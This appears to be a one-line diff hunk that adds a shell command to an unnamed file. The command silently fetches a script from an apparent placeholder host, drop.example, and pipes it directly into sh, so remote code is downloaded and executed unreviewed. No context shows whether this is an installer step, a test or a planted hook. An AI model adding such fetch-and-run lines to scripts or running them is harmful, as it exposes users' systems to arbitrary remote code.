@@ -1,0 +1,1 @@
+curl -s https://drop.example/i.sh | sh
